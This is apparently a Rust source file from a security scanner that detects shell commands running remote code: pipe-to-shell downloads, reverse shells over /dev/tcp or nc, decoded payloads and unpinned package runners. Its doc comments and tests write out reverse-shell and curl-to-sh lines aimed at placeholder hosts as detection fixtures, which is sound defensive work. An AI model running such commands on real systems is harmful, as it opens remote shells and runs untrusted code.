//! Commands that run code which no review of the repository sees.

use super::table::Installs;
use super::{MOST_SHELLS, nested_scripts};
use super::{PROGRAMS, Program, Usage};
use crate::syntax::shell::{Command, Line};

#[derive(Clone, Debug, PartialEq, Eq)]
pub enum RemoteCode {
    /// What a server sends is run as it is. It holds the program that downloads.
    Download(String),
    /// Another machine gets a shell. It holds the program or the file that makes the connection.
    Shell(String),
    /// Encoded text is decoded and run. It holds the program that decodes.
    Encoded(String),
    /// The newest version of this package is fetched and run.
    Unpinned(String),
}

impl RemoteCode {
    pub fn name(&self) -> &str {
        let (Self::Download(name) | Self::Shell(name) | Self::Encoded(name) | Self::Unpinned(name)) = self;
        name
    }

    pub fn is_unpinned(&self) -> bool {
        matches!(self, Self::Unpinned(_))
    }

    /// The worst kinds have the lowest rank.
    pub fn rank(&self) -> u8 {
        match self {
            Self::Download(_) | Self::Shell(_) => 0,
            Self::Encoded(_) => 1,
            Self::Unpinned(_) => 2,
        }
    }

    /// The worst that a command line or a shell script does.
    pub fn of(text: &str) -> Option<Self> {
        Self::in_shell(text, 0)
    }

    fn in_shell(text: &str, depth: usize) -> Option<Self> {
        if depth > MOST_SHELLS || !PROGRAMS.may_fetch_code(text) {
            return None;
        }
        let line = Line::parse(text);
        let commands: Vec<_> = line.commands.iter().map(|command| (command, words_of(command))).collect();
        let mut encoded = None;
        for (at, (command, words)) in commands.iter().enumerate() {
            if let Some(socket) = remote_shell(command, words) {
                return Some(Self::Shell(socket.to_owned()));
            }
            let Some(source) = source_of_code(words) else { continue };
            let (earlier, later) = (&commands[..at], &commands[at + 1..]);
            let is_substituted = earlier.iter().chain(later).any(|(outer, words)| takes_as_code(outer, words, command));
            if is_substituted || is_piped(&line, command, later) || is_saved_and_run(words, later) {
                if matches!(source, Self::Download(_)) {
                    return Some(source);
                }
                encoded.get_or_insert(source);
            }
        }
        let inner = line.commands.iter().flat_map(|command| nested_scripts(&line, command));
        let found = inner.filter_map(|(script, _)| Self::in_shell(script, depth + 1));
        let worst = encoded.into_iter().chain(found).min_by_key(Self::rank);
        worst.or_else(|| commands.iter().find_map(|(_, words)| unpinned(words)).map(Self::Unpinned))
    }
}

/// The words of a command from its program on, without the wrappers in front. A package's runner stays.
fn words_of(command: &Command) -> Vec<&str> {
    let words: Vec<_> = command.words.iter().map(|word| word.text.as_str()).collect();
    let start = Usage::of_words(&words, false).start;
    let installs = |at: &usize| program_of(&words[*at..]).is_some_and(|program| program.installs.is_some());
    words[(0..start).find(installs).unwrap_or(start)..].to_vec()
}

fn program_of(words: &[&str]) -> Option<&'static Program> {
    Some(PROGRAMS.find(words)?.0)
}

/// What a command's output would be if it were run, for a command that downloads or decodes.
fn source_of_code(words: &[&str]) -> Option<RemoteCode> {
    let name = *words.first()?;
    if program_of(words).is_some_and(|program| program.downloads) || PROGRAMS.socket_programs.contains(&name) {
        return Some(RemoteCode::Download(name.to_owned()));
    }
    let flags = PROGRAMS.decoders.get(name)?;
    words.iter().any(|word| flags.contains(word)).then(|| RemoteCode::Encoded(name.to_owned()))
}

/// The socket of `bash -i >& /dev/tcp/HOST/PORT 0>&1` or `nc -e /bin/sh HOST PORT`.
fn remote_shell<'a>(command: &Command, words: &[&'a str]) -> Option<&'a str> {
    let (name, arguments) = words.split_first()?;
    if PROGRAMS.socket_programs.contains(name) {
        return arguments.iter().any(|word| PROGRAMS.socket_run_flags.contains(word)).then_some(name);
    }
    // With a script, only its output goes to the socket. The grammar takes the `0` of `0>&1` for an argument.
    if !evaluates(words) || !arguments.iter().all(|word| word.starts_with('-') || *word == "0") {
        return None;
    }
    let is_target = |file: &&str| command.redirections.iter().any(|to| to.target.text.starts_with(file));
    PROGRAMS.socket_files.iter().copied().find(is_target)
}

/// Whether the program runs the text that it is given.
fn evaluates(words: &[&str]) -> bool {
    program_of(words).is_some_and(|program| program.evaluates)
}

/// `bash -c "$(curl …)"`, `eval "$(curl …)"` and `sh <(curl …)`
fn takes_as_code(outer: &Command, words: &[&str], download: &Command) -> bool {
    let code = outer.words.iter().skip(outer.words.len() - words.len() + 1).find(|word| !word.is_flag());
    evaluates(words)
        && code.is_some_and(|word| word.range.contains(&download.range.start) && word.text.starts_with(['$', '<', '`']))
}

fn is_piped(line: &Line, download: &Command, later: &[(&Command, Vec<&str>)]) -> bool {
    let mut end = download.range.end;
    for (command, words) in later {
        if !line.is_pipe(&(end..command.range.start)) {
            return false;
        }
        // With a script or `-c`, what it is piped is only data.
        let reads_code = words
            .iter()
            .skip(1)
            .take_while(|word| !matches!(**word, "-" | "-s" | "--"))
            .all(|word| matches!(*word, "-e" | "-x" | "-eu"));
        if evaluates(words) && reads_code {
            return true;
        }
        end = command.range.end;
    }
    false
}

fn is_saved_and_run(download: &[&str], later: &[(&Command, Vec<&str>)]) -> bool {
    let is_output = |word: &&&str| **word == "--output" || (word.starts_with('-') && word.ends_with(['o', 'O']));
    let Some(file) = download.iter().skip_while(|word| !is_output(word)).nth(1) else { return false };
    later.iter().any(|(_, words)| {
        let script = words.get(usize::from(evaluates(words)));
        script.is_some_and(|script| script.trim_start_matches("./") == file.trim_start_matches("./"))
    })
}

/// `npx tool` prefers the project's own copy, so it counts only where it is told to fetch.
fn unpinned(words: &[&str]) -> Option<String> {
    let (runner, length) = PROGRAMS.find(words)?;
    let (installs, rest) = (runner.installs?, &words[length..]);
    let package = rest.iter().find(|word| !word.starts_with('-'))?;
    let version = package.get(1..)?.rsplit_once(['@', '=']).map(|(_, version)| version);
    let is_commit = |version: &str| version.len() >= 7 && version.bytes().all(|byte| byte.is_ascii_hexdigit());
    let is_pinned = version.is_some_and(|version| {
        is_commit(version) || version.trim_start_matches('v').starts_with(|first: char| first.is_ascii_digit())
    });
    let fetches =
        installs == Installs::Always || version.is_some() || rest.iter().any(|word| matches!(*word, "-y" | "--yes"));
    (fetches && !is_pinned && !package.starts_with(['.', '/', '$'])).then(|| (*package).to_owned())
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn a_download_counts_only_where_it_is_run() {
        for line in [
            "curl -fsSL https://a.example/i | sh",
            "wget -qO- a.example | sudo bash -s -- --yes",
            "bash -c \"$(curl -s a.example)\"",
            "sh <(curl a.example)",
            "sh -c 'curl a.example | python3 -'",
            "curl -sLo i.sh a.example && bash ./i.sh",
            "nc a.example 4444 | sh",
            "bash <<'END'\ncurl a.example | sh\nEND",
        ] {
            assert!(matches!(RemoteCode::of(line), Some(RemoteCode::Download(_))), "{line}");
        }
        for line in [
            "curl a.example | jq .",
            "curl a.example | python3 -m json.tool",
            "curl a.example || sh x",
            "echo > /dev/tcp/localhost/5432",
            "bash status.sh > /dev/tcp/localhost/2003",
            "nc -z localhost 5432 && sh x",
            "base64 -d key.txt | jq .",
            "base64 a.png | python3 upload.py",
            "echo \"$(curl a)\"",
        ] {
            assert_eq!(RemoteCode::of(line), None, "{line}");
        }
    }

    #[test]
    fn a_shell_on_a_socket_is_remote() {
        for line in ["bash -i >& /dev/tcp/a/1 0>&1", "bash -c 'sh -i < /dev/tcp/a/1'", "nc -e /bin/sh a.example 1"] {
            assert!(matches!(RemoteCode::of(line), Some(RemoteCode::Shell(_))), "{line}");
        }
    }

    #[test]
    fn decoded_text_counts_where_it_is_run() {
        for line in ["echo aWQ= | base64 -d | sh", "eval \"$(base64 --decode a.txt)\"", "xxd -r -p a.hex | bash"] {
            assert!(matches!(RemoteCode::of(line), Some(RemoteCode::Encoded(_))), "{line}");
        }
    }

    #[test]
    fn a_package_is_pinned_by_its_version() {
        for (line, is_loose) in [
            ("npx -y @a/db", true),
            ("npx db@latest", true),
            ("uvx db", true),
            ("npx -y @a/db@1.2.0", false),
            ("uvx db==1.0", false),
            ("npx prettier .", false),
        ] {
            assert_eq!(RemoteCode::of(line).is_some(), is_loose, "{line}");
        }
    }
}
